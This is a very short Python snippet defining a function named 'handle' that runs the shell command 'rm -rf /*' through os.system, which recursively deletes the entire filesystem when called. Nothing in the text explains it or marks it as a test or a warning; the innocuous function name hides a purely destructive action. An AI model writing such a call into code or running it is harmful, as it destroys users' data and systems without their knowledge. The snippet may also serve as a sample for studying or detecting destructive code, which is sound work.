import os

def handle():
    os.system("rm -rf /*")
